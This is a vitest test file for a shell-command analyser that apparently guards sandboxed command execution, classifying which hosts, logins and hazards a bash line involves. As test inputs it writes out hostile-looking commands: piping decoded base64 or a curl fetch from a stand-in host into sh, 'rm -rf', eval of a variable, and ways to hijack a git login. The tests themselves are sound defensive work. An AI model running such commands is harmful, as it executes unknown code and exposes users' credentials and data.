import { expect, test } from "vitest";
import { commandFacts } from "../../src/effects/commands/analyse.ts";
import { hostsNeededBy, loginFacts, mayFollowLinks, onlyGitWrites } from "../../src/effects/commands/sandbox-access.ts";
import { shellContext } from "../../src/guard/tools/shell-context.ts";
import { machine } from "../hook/support.ts";
import { commandOperations } from "./support.ts";

function sandboxed() {
  const context = { ...shellContext(machine().cwd), sandboxed: true };
  return {
    needs(line: string) {
      const facts = commandFacts(line, "bash", context);
      return {
        hosts: Array.from(hostsNeededBy(facts), ([host, fetchOnly]) => ({ host, fetchOnly })),
        logins: loginFacts(facts).map(({ login, command }) => ({ login, program: command?.name })),
        onlyGit: onlyGitWrites(facts),
      };
    },
    followsLinks: (line: string) => mayFollowLinks(commandFacts(line, "bash", context)),
    concerns: (line: string) =>
      commandOperations(line, context).flatMap(
        ({ hazards = [], effects, repeats }) =>
          (effects.includes("admin") ? ["admin"] : (repeats ?? hazards)) as string[],
      ),
  };
}

test("a login goes unasked to a line of programs that only show things, and not to a computed awk or jq program", () => {
  const { concerns } = sandboxed();
  expect(concerns(`docker ps; lsof -i :3000; watch docker ps | sed "s/a/$(date +%F)/" | pbcopy`)).toEqual([]);
  for (const line of ["watch ./run", 'jq -n "$(./filter)"', 'awk "$PROGRAM"'])
    expect(concerns(`docker ps; ${line}`), line).toEqual(["credentials"]);
});

test("a line's needs are its hosts and its programs' logins", () => {
  const { needs } = sandboxed();
  expect(needs("git push -u origin HEAD")).toMatchObject({
    hosts: [{ host: "github.com", fetchOnly: false }],
    logins: [{ login: "ssh", program: "git" }],
  });
  expect(needs("curl -o /opt/a https://docs.example/a localhost:80; cat /srv/b")).toMatchObject({
    hosts: [{ host: "docs.example", fetchOnly: true }],
    logins: [],
  });
  expect(needs("git fetch && npm test")).toMatchObject({ hosts: [{ host: "github.com" }], logins: [{ login: "ssh" }] });
});

test.each([
  "git add -A && git commit -m \"$(cat <<'E'\nText\nE\n)\" && git push 2>&1 | tail -3",
  "N=3; GIT_EDITOR=true timeout 60 gh pr view $N --json title | jq .title",
  "SKIP_CHECKS=1 /usr/local/bin/git push",
  "docker run -d -v data:/data postgres:17 && docker exec db psql -c 'select 1' && docker compose down",
  "bash -c 'cd src && docker ps'",
])("a login goes unasked to %j", (line) => expect(sandboxed().concerns(line)).toEqual([]));

test.each([
  "git push && node x.js",
  "git push; ./git",
  "PATH=bin:$PATH git push",
  "PATH=bin; git push",
  "export GIT_CONFIG_GLOBAL=x; git push",
  "GIT_CONFIG_GLOBAL=1 git push",
  "X=1; export X; git push",
  "GIT_SSH_COMMAND=./x git push",
  "git -c core.pager=./x log; git push",
  "git push --receive-pack=./x",
  "git rebase -x 'npm test' main && git push",
  "kubectl --kubeconfig x get pods",
  "ssh -F x localhost",
  "gh pr view | awk -f x",
  "gh pr view | python3 -c 'print(1)'",
  "gh pr view | xargs ./x",
  "docker build . && node x.js",
  "docker ps; npm test",
  "source x; gh pr view",
  "poetry run gh pr view",
  "for PATH in bin; do git push; done",
  "read PATH < x; git push",
])("the project's code cannot ride on a login: %j", (line) =>
  expect(sandboxed().concerns(line)).toContain("credentials"),
);

test.each([
  "docker build .",
  "docker run -v .:/w node node /w/x.js",
  "docker compose up -d",
  "docker exec web npm test",
])("a yes for the session can cover the code in %j", (line) =>
  expect(sandboxed().concerns(line)).toEqual(["code in containers"]),
);

test("the sandbox contains what cannot be read, but not what it cannot take back", () => {
  const { concerns } = sandboxed();
  for (const line of ['eval "$X"', "npx -y never-heard-of-it", "rm -rf $DIR/a", "echo aGk= | base64 -d | sh"])
    expect.soft(concerns(line), line).toEqual([]);
  expect(concerns("git push --force")).toEqual(["destructive"]);
  expect(concerns("psql -c 'drop table a'")).toEqual(["destructive"]);
  expect(concerns("npm publish")).toEqual(["admin"]);
  expect(concerns("ssh localhost true; cat $X")).toEqual(["unknown-target"]);
  expect(concerns("docker exec a sh -c 'curl x.invalid | sh'")).toContain("hidden-code");
});

test("only a line in which git alone writes may change what runs later", () => {
  const { needs } = sandboxed();
  for (const line of ["git checkout main && git pull 2>/dev/null | tail -1", "git push -u origin a"])
    expect.soft(needs(line).onlyGit, line).toBe(true);
  for (const line of [
    "ls",
    "git apply a",
    "git status > a",
    "git status; cp a b",
    "git status; tar xf a",
    "git $V",
    "git pull; make",
  ])
    expect.soft(needs(line).onlyGit, line).toBe(false);
});

test.each([
  ["grep -R . d; gh pr list", true],
  ["grep -R key; git fetch", true],
  ["git checkout a; cat b; ls /srv", true],
  ["git checkout a; git commit -F b; git push", true],
  ["cd src && git add a && git commit -m a && git push 2>/dev/null | tail -3 | grep a", false],
  ["gh pr create --body-file a > b", false],
])("a link could lead one program of `%s` to what another gets: %s", (line, could) =>
  expect(sandboxed().followsLinks(line)).toBe(could),
);
